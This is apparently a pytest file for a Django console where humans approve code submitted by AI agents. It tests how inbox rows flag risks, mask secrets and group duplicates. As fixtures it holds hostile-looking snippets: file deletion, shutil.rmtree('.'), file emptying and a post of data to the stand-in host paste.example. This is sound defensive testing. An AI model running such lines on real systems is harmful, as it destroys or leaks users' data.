"""What a row of the list says, which requests share one, and their order."""

import re
from datetime import timedelta

import pytest
from django.db import connection
from django.test.utils import CaptureQueriesContext
from django.utils import timezone
from django.utils.html import strip_tags

from approvals.actions import comments, decisions, erasure, people, sessions, tokens
from approvals.models import Request, Role, Token
from approvals.queries.access import System
from console.pages import inbox
from console.pages.inbox import Inbox, Tab
from console.sockets.queue import Place, changes_to
from tests.rig.cast import FLAGGED, fresh, key

DELETING = "import os\nos.remove('raw.csv')"
POSTING = "import requests\nrequests.post('https://paste.example/new', data='x')"
EMPTYING = "import json\nfor name in json.load(open('plan.json')):\n    open(name, 'w').close()"
FILES = {"raw.csv": b"a,b\n1,2\n", "b.csv": b"a\n", "c.csv": b"a\n", "plan.json": b"[]"}
CARD = "4111 1111 1111 1111"


def ask(cast, code=FLAGGED, title="Sales", *, task="", **options):
    cast.with_inputs(FILES, title=title, **options)
    return cast.submit(code, task=task)


def ask_as(cast, agent, code=FLAGGED):
    token = Token.holding(tokens.create(agent, cast.team, System.OPERATOR))
    return cast.submit(code, session=sessions.open_session(token, key(), "Theirs"))


def leave(*requests):
    long_ago = timezone.now() - timedelta(minutes=5)
    Request.objects.filter(id__in=[each.id for each in requests]).update(agent_seen_at=long_ago)


def words_of(html):
    return " ".join(strip_tags(html).replace("&#x27;", "'").replace("&quot;", '"').split())


@pytest.fixture
def rows(cast, client):
    """The words of each row, by the request that it opens."""

    def rows(path="/", user=None):
        client.force_login(user or cast.rita)
        found = re.findall(r'<li id="row-([^"]+)"[^>]*>(.*?)</li>', client.get(path).text, re.S)
        return {Request.objects.get(id=each): words_of(html) for each, html in found}

    return rows


class OpenPage:
    """Keeps its rows as a browser does, from what the socket would send."""

    def __init__(self, cast):
        self._teams, self.shown, self.rows = [cast.team], {}, []
        self.update()

    def update(self):
        fragments, self.shown = changes_to(Inbox(self._teams, Tab.WAITING, {}), self.shown)
        for html in fragments:
            ids = [each for each, _ in self.rows]
            opens = Request.objects.get(id=re.search(r'id="row-([^"]+)"', html)[1])
            if 'hx-swap-oob="delete"' in html:
                del self.rows[ids.index(opens)]
            elif old := re.search(r'outerHTML:#row-([^"]+)"', html):
                self.rows[ids.index(Request.objects.get(id=old[1]))] = opens, words_of(html)
            else:
                self.rows.append((opens, words_of(html)))
        self.sent = len(fragments)
        return dict(self.rows)

    def reconnect(self):
        self.shown = {key: Place(place.group_key) for key, place in self.shown.items()}


@pytest.mark.parametrize(
    ("code", "stake", "line"),
    [
        (DELETING, "Deletes the input raw.csv", "os.remove('raw.csv')"),
        (POSTING, "Network: paste.example", "requests.post('https://paste.example/new', data='x')"),
        ("import os\nprint(os.getenv('HOME'))", "Environment: HOME", "print(os.getenv('HOME'))"),
        ("import socket", "Network: socket", "import socket"),
        ("import shutil\nshutil.rmtree('.')", "May delete the inputs b.csv, c.csv and 2 more", ""),
        ("import os\nos.remove(input())", "Deletes files whose names are only known", ""),
        (
            "import socket, subprocess\nsubprocess.run(\n    ['ls', '-l'],\n)",
            "Process: ls -l",
            "subprocess.run(['ls', '-l'], )",
        ),
        (
            f"open('b.csv', 'a').write('x')\n{POSTING}\n{DELETING}",
            "Deletes the input raw.csv Network: paste.example",
            "os.remove('raw.csv')",
        ),
    ],
)
def test_a_row_says_what_is_at_stake_and_quotes_the_worst_line(cast, rows, code, stake, line):
    request = ask(cast, code, task="Tidy up\nthe folder")

    row = rows()[request]

    assert re.search(f"Tidy up the folder .*{re.escape(stake)}.* {re.escape(line)}.*analysts", row)
    assert row.endswith(" left")


def test_a_group_reaches_the_users_folder_if_any_member_does(cast, rows):
    first = ask(cast, DELETING, work_dir=False)
    assert "folder" not in rows()[first]

    ask(cast, DELETING, work_dir=True)

    assert "▲ Destructive: Deletes raw.csv in the user's folder" in rows()[first]


def test_a_held_result_says_what_the_run_did_there_and_in_history(cast, rows):
    held = cast.finish(ask(cast, EMPTYING, work_dir=True), files={"raw.csv": b"", "b.csv": b"x"})

    assert "Empties raw.csv in the user's folder, and 1 more" in rows()[held]
    cast.discard(held)
    assert "Empties raw.csv in the user's folder" in rows("/history/")[held]


def test_code_with_no_findings_is_known_by_its_first_line_that_does_something(cast, rows):
    request = ask(cast, "# Totals\nimport json\n\nprint(json.dumps(1))")

    assert "No findings print(json.dumps(1))" in rows("/history/")[request]


@pytest.mark.parametrize(
    "code",
    [
        f"import os\nos.system('echo {CARD}')",
        "import os\npassword = 'Tr0ub4dor-and-3'\nos.getenv(password)",
        "import requests\npassword = 'Tr0ub4dor-and-3'\nrequests.get(f'http://{password}.example')",
        f"import os\nos.system('echo {'x' * 135} {CARD}')",
    ],
)
def test_a_row_is_masked_even_for_whoever_must_decide(cast, rows, code):
    request = ask(cast, code, task=f"Refund {CARD}")

    row = rows()[request].lower()

    assert "refund [" in row
    assert "4111" not in row
    assert "tr0ub4dor" not in row


def test_a_row_shows_hidden_characters(cast, rows):
    request = ask(cast, "print('a\u202eb\u00a0c')", task="Safe\u202etxt")

    assert rows()[request].count("⟨U+202E⟩") == 2


def test_code_too_long_to_mask_quickly_is_not_quoted(cast, rows):
    request = ask(cast, "x = 1\n" * 10_000 + DELETING)

    assert "Deletes the input raw.csv The code is too long to quote" in rows()[request]


def test_erasure_empties_a_row_even_on_a_page_that_is_open(cast, rows):
    cast.with_inputs(FILES)
    request = cast.rejected(DELETING, task="Tidy up")
    _, shown = changes_to(Inbox([cast.team], Tab.HISTORY, {}), {request.id: Place()})
    sessions.leave(cast.session)

    erasure.erase(fresh(cast.session), None, "Asked to.", cast.ada)

    (sent,), _ = changes_to(Inbox([cast.team], Tab.HISTORY, {}), shown)
    for row in (words_of(sent), rows("/history/")[request]):
        assert "Its content was erased" in row
        assert not re.search("raw.csv|Tidy|Sales", row)


def test_twins_are_one_row_with_their_count_and_agents(cast, rows):
    first, other = ask(cast), ask(cast, POSTING)
    ask(cast), ask_as(cast, "nightly")

    assert list(rows()) == [first, other]
    assert re.search("3 alike.*analysts, nightly", rows()[first])
    assert "alike" not in "".join(rows("/?agent=nightly").values())
    assert len(rows("/history/")) == 4


def test_the_same_code_with_other_findings_is_another_row(cast, rows):
    ask(cast, code := "import shutil\nshutil.rmtree('.')")
    cast.with_inputs({"other.csv": b"a\n"})
    cast.submit(code)

    assert len(rows()) == 2


def test_worst_first_ranks_all_that_wait(cast, rows, client, monkeypatch):
    monkeypatch.setattr(inbox, "MAX_ROWS", 3)
    importing, posting = ask(cast, "import socket"), ask(cast, POSTING)
    looking, deleting = ask(cast, "import os\nos.getenv('A')"), ask(cast, DELETING)
    really_deleting = ask(cast, f"{DELETING}\n", work_dir=True)

    assert list(rows()) == [importing, posting, looking]
    assert list(rows("/?order=worst")) == [really_deleting, deleting, posting]
    page = client.get("/?order=worst").text
    assert "Showing the worst. 2 more will follow." in page
    assert f'href="/requests/{posting.id}/?order=worst"' in page


def test_a_row_sinks_once_all_of_its_agents_have_gone(cast, rows):
    first, twin, other = ask(cast, DELETING), ask(cast, DELETING), ask(cast)

    leave(first)
    assert list(rows()) == [twin, other]
    leave(twin)
    assert list(rows()) == list(rows("/?order=worst")) == [other, first]
    assert "Agents away" in rows()[first]


def test_a_row_says_whom_it_is_for_and_each_can_list_their_own(cast, rows):
    cast.use_policy('[groups]\nsecurity = ["rita"]\n[routes]\nnetwork = "security"')
    routed, first, handed = ask(cast, POSTING), ask(cast, DELETING), ask(cast, DELETING)
    page = OpenPage(cast)

    comments.hand_over(handed, cast.rita, "raj")

    assert "For security" in page.update()[routed]
    assert "1 for raj" in page.update()[first]
    assert list(rows("/?for=me")) == [routed]
    assert list(rows("/?for=me", cast.raj)) == [handed]
    people.set_role(cast.raj, cast.team, Role.AUDITOR, System.OPERATOR)
    assert "raj" not in page.update()[first]


def test_a_twin_raises_the_count_and_adds_no_row(cast):
    first = ask(cast)
    page = OpenPage(cast)

    ask(cast)

    assert "2 alike" in page.update()[first]
    assert len(page.update()) == 1
    assert page.sent == 0


@pytest.mark.parametrize("is_connected", [True, False])
def test_a_row_stays_in_its_place_and_opens_the_next_member(cast, is_connected):
    first, other, second = ask(cast), ask(cast, POSTING), ask(cast)
    page = OpenPage(cast)
    if not is_connected:
        page.reconnect()

    decisions.reject(first, cast.rita, first.verdict.digest)

    assert list(page.update()) == [second, other]
    assert "alike" not in page.update()[second]


def test_the_same_code_asked_again_does_not_take_the_place_of_a_decided_row(cast):
    first = ask(cast)
    page = OpenPage(cast)
    decisions.approve(first, cast.rita, first.verdict.digest)
    page.update()
    page.reconnect()

    again = ask(cast)

    assert list(page.update()) == [first, again]
    assert "Approved" in page.update()[first]


def test_members_whose_results_are_held_come_back_as_their_own_rows(cast):
    twins = [ask(cast, f"import socket\n{EMPTYING}") for _ in range(3)]
    page = OpenPage(cast)

    for each in twins[:2]:
        cast.finish(each, files={"raw.csv": b""})

    assert list(page.update()) == [twins[2], *twins[:2]]
    assert ["Needs release" in row for row in page.update().values()] == [False, True, True]


def test_a_row_that_is_edited_into_a_twin_joins_that_group(cast):
    cast.use_policy("approvals_needed = 2")
    first, edited = ask(cast), ask(cast, POSTING)
    page = OpenPage(cast)

    decisions.edit_and_approve(edited, cast.rita, edited.verdict.digest, [FLAGGED], "")

    assert list(page.update()) == [first]
    assert "2 alike" in page.update()[first]


def test_a_request_that_has_not_changed_is_not_read_again(cast):
    for number in range(3):
        ask(cast, f"{FLAGGED}print({number})")
    page = OpenPage(cast)

    with CaptureQueriesContext(connection) as queries:
        page.update()

    assert not [each for each in queries if "approvals_verdict" in each["sql"]]


def test_a_row_is_drawn_again_only_when_it_has_changed(cast, client, monkeypatch):
    ask(cast, DELETING)
    commented = ask(cast, POSTING)
    client.force_login(cast.rita)
    client.get("/")
    drawn, rows_of = [], Inbox.rows_of
    monkeypatch.setattr(Inbox, "rows_of", lambda it, some: drawn.extend(some) or rows_of(it, some))

    comments.comment(commented, cast.raj, "Look at this.")

    assert (client.get("/").text.count('<li id="row-'), drawn) == (2, [commented.id])


def test_a_kept_row_counts_down(cast, client, monkeypatch):
    def seconds_left():
        return int(re.search(r'data-seconds-left="(\d+)"', client.get("/").text)[1])

    ask(cast)
    client.force_login(cast.rita)
    before, later = seconds_left(), timezone.now() + timedelta(seconds=5)

    monkeypatch.setattr(timezone, "now", lambda: later)

    assert seconds_left() <= before - 5


def test_a_kept_row_is_masked_by_a_new_policy(cast, client):
    ask(cast, task="Look into case AB-123456")
    client.force_login(cast.otto)
    assert "AB-123456" in client.get("/").text

    cast.use_policy("[patterns]\ncase-number = 'AB-\\d{6}'")

    assert "AB-123456" not in client.get("/").text


def test_a_kept_row_of_the_history_goes_with_its_erasure(cast, client):
    cast.rejected("secret_plan = eval(input())")
    sessions.leave(cast.session)
    client.force_login(cast.ada)
    assert "secret_plan" in client.get("/history/").text

    erasure.erase(cast.session, None, "Asked for.", cast.ada)

    assert "secret_plan" not in client.get("/history/").text
